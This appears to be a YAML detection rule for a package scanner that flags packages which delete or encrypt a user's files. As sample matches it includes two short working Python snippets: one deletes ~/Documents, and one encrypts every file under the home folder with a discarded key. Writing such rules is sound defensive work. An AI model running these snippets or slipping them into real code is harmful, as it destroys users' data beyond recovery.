id: damage/wipe
severity: critical
summary: Deletes or encrypts the user's files
description: >
  The target is a home folder, a drive or a system folder, not something that the
  package made.
message: Destroys files at {target}
risk: 1
kind: chain
weight: 1.3
when:
  - {effect: file.delete, target: path.precious not:argument}
  - {effect: file.delete, data: file.listing, source: path.precious}
  - {effect: process.start, target: command.wipe}
  - {effect: file.write, target: path.disk, data: known}
  - {effect: file.write, data: encrypted file.listing, source: path.root}
  - {effect: file.write, data: encrypted file.listing not:argument, phase: unasked}
  - {effect: file.write, target: path.precious file.listing not:overridable not:argument, phase: unasked}
advice:
  - Restore the files from a backup.
matches:
  - pkg.py: |
      import os, shutil
      shutil.rmtree(os.path.expanduser("~/Documents"))
  - lock.py: |
      import os
      from cryptography.fernet import Fernet
      def lock():
          for folder, _, names in os.walk(os.path.expanduser("~")):
              for name in names:
                  path = os.path.join(folder, name)
                  locked = Fernet(Fernet.generate_key()).encrypt(open(path, "rb").read())
                  open(path, "wb").write(locked)
spares:
  - setup.py: |
      import os, shutil
      shutil.rmtree(os.path.join(os.path.dirname(__file__), "build"))
